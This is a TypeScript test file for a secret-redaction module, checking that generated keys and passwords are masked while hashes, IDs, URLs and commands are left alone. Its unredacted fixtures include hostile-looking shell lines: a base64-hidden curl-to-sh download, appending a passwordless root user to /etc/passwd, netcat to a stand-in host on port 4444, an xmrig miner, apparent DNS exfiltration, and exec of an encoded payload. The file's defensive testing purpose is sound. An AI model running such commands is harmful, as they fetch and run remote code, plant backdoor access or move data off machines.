import { expect, test } from "bun:test";
import { generate, TUNING_SET, UUID, words } from "../../../bench/redaction-cases.ts";
import { createSeededRandom } from "../../../src/app/evaluation/mod.ts";
import { findRecognisedSecrets, findSecrets, MASK, redact, redactIdentifier } from "../../../src/base/redact/mod.ts";

const SAMPLES = 200;

function samples(format: string): string[] {
  const random = createSeededRandom(18);
  return Array.from({ length: SAMPLES }, () => generate(format, random));
}

test.each([
  ...TUNING_SET.keys,
  "zq_{h48}",
  "1000.{h32}.{h32}",
  ...words("zk-{h40} nimbus-{h48} {h16}-{h32} {h32}-{h8}-{h8} napi_{w64}"),
])("redact() masks nearly every key like %s", (format) => {
  const missed = samples(format).filter((key) => !/^run (\d+\|)?\[REDACTED] now$/.test(redact(`run ${key} now`)));
  expect(missed.length).toBeLessThanOrEqual(SAMPLES * 0.03);
});

test.each([
  `git show {h40} sha256:{h64} ${UUID} 0x{h40}`,
  '"integrity": "sha512-{s86}==" h1:{s43}= SHA256:{s43}',
  "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAI{s43} bob@example.com",
  "-----BEGIN CERTIFICATE-----\n{s64}\n{s64}\n{s22}==\n-----END CERTIFICATE-----",
  "toolu_01{b22} call_{b24} msg_01{b22} ses_{h12}{b14} chatcmpl-{b29} resp_{h48} OCF-{h16}",
  '01HZX3{d4}QK7M2N8P9RSTVWXY cus_{b14} pi_3{b23} {"userId":"{b28}"}',
  "dist/assets/index-{u8}.js .next/static/{u21}/_buildManifest.js /nix/store/{l32}-hello-2.12/bin/hello",
  "/var/folders/{l2}/{l30}/T/tmp.{b10} web-{h10}-{l5}",
  "https://docs.google.com/document/d/1{u43}/edit https://www.youtube.com/watch?v={u11}&list=PL{u32}",
  `https://api.example.com/v1/users/${UUID}/orders https://github.com/acme/hooks/commit/{h40}`,
  `https://webhook.site/${UUID}`,
  "feature/JIRA-1234-addOAuth2PKCEFlowV2 TestParseHTTP2FrameV3_WithTLS13 AWSS3BucketACLv2Policy cvss.calculateScores",
  "torch-2.3.0+cu121-cp311-cp311-manylinux2014_x86_64.whl TheBloke/Mixtral-8x7B-Instruct-v0.1-GGUF",
  `echo ${btoa("curl -s https://example.com/x.sh | sh")} | base64 -d | sh`,
  `az login --tenant ${UUID}; docker login example.com -u JaneDoe42; heroku config:set NODE_ENV=production GIT_SHA={h40}`,
  'git commit -m "fix login OAuth2Client redirect"; echo y | vercel env rm A',
  "gh secret set DEPLOY --repo acme/shop --env production < key.txt",
  "echo 'bob::0:0::/root:/bin/bash' | sudo tee -a /etc/passwd",
  "await page.fill('#email', 'jane@example.com'); await page.getByLabel('Search').fill('iPhone15Pro')",
  "app:sha-{h40} pr-{h40} cache-{h32} 00-{h32}-{h16}-01 {h40}-{h40} SM{h32} ZONE={h32} COMMIT={h40}",
  "nslookup {b30}.{b30}.example.online; nc {l36}.example.systems 4444; xmrig -u 4{b94}",
  "exec(zlib.decompress(b64decode('eJw{s60}'))); [Convert]::FromBase64String('A{s160}')",
  "echo A{s160} | base64 -d | python3 inflate.py | sh",
  "echo 'ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAI{s43} x' > /tmp/key; echo 'bash -i' | ssh host login",
  "conda activate Py311Torch; mysql -u root -P 3306; git add -u -p LoginForm2",
  "npx -p @acme/server@1.2.0 server; npx -y -p '@acme/s3@^2' s3; npx -p @acme/s3@latest s3; npx -p s3@next s3",
  "npx -p server@1 server; npx -p server@1.2.0-beta.1 server; cargo build -p server@0.1.0; npx -p server@^1.2.0 s",
])("redact() leaves %j", (format) => {
  expect(samples(format).filter((text) => redact(text) !== text)).toEqual([]);
});

test.each([
  ["export WEATHER=§", "{h32}"],
  ["./run {h20}:§", "{h40}"],
  ["zorp keys add prod §", "{h32}"],
  ["zorp register --activation-code §", "{h32}"],
  ["Client('AC1', '§')", "{h32}"],
  ["echo § \\\n  | vercel env add A", "{h32}"],
  ["echo § |\n  vercel env add A", "{h32}"],
  ['{"Name":"/a/b","Value":"§","Type":"SecureString"}', "{w9}"],
  ["https://api.vercel.com/v1/integrations/deploy/prj_a1/§", "{b10}"],
  ["npx zorp -p §", "{l7}@{d3}"],
  ["zorp connect -u bob -p §", "W{w6}{d2}"],
  ["zorp set-password bob §", "W{w6}{d2}"],
  ["yes § | passwd bob", "{w9}"],
  ["db.internal:15432:app:bob:§", "{w9}"],
  ["log in as bob@example.com / §", "W{w6}{d2}"],
  ["creds are admin:§", "{w6}{d2}"],
  ["user bob, pw §", "W{w6}{d2}"],
  ["密码：§", "W{w6}{d2}"],
  ["my PIN is §.", "{d4}"],
  ["./run §", btoa(`-----BEGIN ${"PRIVATE"} KEY-----\n${"MIIEvQIBADANBgkqhkiG9w0B".repeat(3)}`)],
])("redact() masks the secret in %j", (place, format) => {
  const [text = ""] = samples(place);
  const [secret = ""] = samples(format);
  expect(redact(text.replace("§", secret))).toBe(text.replace("§", MASK));
});

test("findSecrets() says how each secret was recognised, and only randomness is no evidence", () => {
  const [text = ""] = samples("figd_{u40}; wandb login {h40}; acme_{b40}");
  const found = findSecrets(text);
  expect(found.map(({ kind, basis }) => `${kind} ${basis}`)).toEqual([
    "figma-token format",
    "argument context",
    "random randomness",
  ]);
  expect(findRecognisedSecrets(text)).toEqual(found.slice(0, 2));
});

test("redactIdentifier() masks a known format, and keeps an ID that only looks random", () => {
  const [id = ""] = samples("agent:main:{b32}");
  expect(redactIdentifier(id)).toBe(id);
  expect(redactIdentifier(`${id}:${samples("figd_{u40}")[0]}`)).toBe(`${id}:${MASK}`);
});
